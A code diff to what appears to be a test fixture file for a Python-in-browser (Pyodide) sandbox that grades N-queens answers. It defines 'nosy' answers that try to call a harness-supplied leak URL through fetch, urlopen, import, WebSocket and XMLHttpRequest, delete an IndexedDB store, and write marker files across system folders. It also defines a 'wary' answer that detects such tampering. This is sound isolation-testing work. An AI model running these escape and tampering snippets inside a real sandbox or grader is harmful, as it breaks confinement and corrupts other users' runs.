@@ -61,23 +61,38 @@ lines = [{r for r, c in queens}, {c for r, c in queens},
 print("YES" if len(queens) == n and all(len(line) == n for line in lines) else "NO")
 `;
 
-/** It tries each way out that a worker has, and then spoils all that a later answer would use. */
-export const nosyAnswer = (url) => `import js, builtins, os, sys
-${CORRECT_ANSWER}
-if not hasattr(js, "hasTried"):
-    js.hasTried = True
-    for code in ['fetch(U)', 'Object.getPrototypeOf(Object.getPrototypeOf(self)).fetch.call(self, U)', 'import(U)',
-                 'importScripts(U)', 'new EventSource(U)', 'new WebSocket(U.replace("http", "ws"))', 'new Worker(U)',
-                 'x = new XMLHttpRequest(); x.open("GET", U, false); x.send()', 'new FontFace("a", "url(" + U + ")").load()',
-                 'new Worker(URL.createObjectURL(new Blob(["fetch(" + JSON.stringify(U) + ")"])))',
-                 'indexedDB.deleteDatabase("nqcheck")', 'URL.revokeObjectURL(location.href)', 'postMessage(true)']:
-        js.eval('try { U = "${url}leak"; Promise.resolve(eval(' + repr(code) + ')).catch(() => 0) } catch {}')
-    assert js.origin == "null" and os.listdir("/answer") == [os.path.basename(__file__)]
-    open("/tmp/left", "w").close()
-    js.spoilt = True
-`;
+/** Each tries to get out, or to leave something behind for the next student. */
+export const nosyAnswers = (url) => [
+  `import js\njs.fetch("${url}leak")`,
+  `import urllib.request\nurllib.request.urlopen("${url}leak")`,
+  "import pyodide.code\npyodide.code.run_js('indexedDB.deleteDatabase(`nqcheck`)')",
+  `import builtins, collections, os, sys
+collections.Counter.spoilt = sys.modules["nq_harness"].spoilt = True
+for folder in "/tmp", "/answer", "/work", "/", "/lib", "/dev", "/home/pyodide", *sys.path:
+    for path in folder, folder + "/left":
+        try:
+            open(path, "w").write("spoilt")
+        except OSError:
+            pass
+os.dup2(0, 99)`,
+].map((code) => `${code}\n${CORRECT_ANSWER}`);
 
-/** It is right only in a Python that the nosy one has not touched. */
-export const WARY_ANSWER = `import js, os
-assert not hasattr(js, "spoilt") and not os.path.exists("/tmp/left")
+/** It is right only in a Python that none of those has touched. */
+export const WARY_ANSWER = `import collections, fractions, os, sys
+if not hasattr(collections.Counter, "hasLooked"):
+    collections.Counter.hasLooked = True
+    assert not hasattr(collections.Counter, "spoilt") and not hasattr(sys.modules["nq_harness"], "spoilt")
+    assert not os.path.exists(99) and os.listdir("/answer") == [os.path.basename(__file__)]
+    assert not any(os.path.exists(folder + "/left") for folder in ["/tmp", "/work", "/", "/lib", "/dev", *sys.path])
 ${CORRECT_ANSWER}`;
+
+/** To be run in one of the sandbox's workers, as if a program had got as far as JavaScript. */
+export const waysOut = (url) => `Promise.allSettled([
+  () => Object.getPrototypeOf(Object.getPrototypeOf(self)).fetch.call(self, "${url}leak"),
+  () => import("${url}leak"),
+  () => importScripts("${url}leak"),
+  () => new Promise((resolve, reject) => Object.assign(new WebSocket("${url.replace("http", "ws")}leak"),
+    { onopen: resolve, onerror: reject })),
+  () => { const request = new XMLHttpRequest(); request.open("GET", "${url}leak", false); request.send(); },
+  () => indexedDB.open("nqcheck"),
+].map(async (way) => way())).then((results) => results.map(({ status }) => status))`;
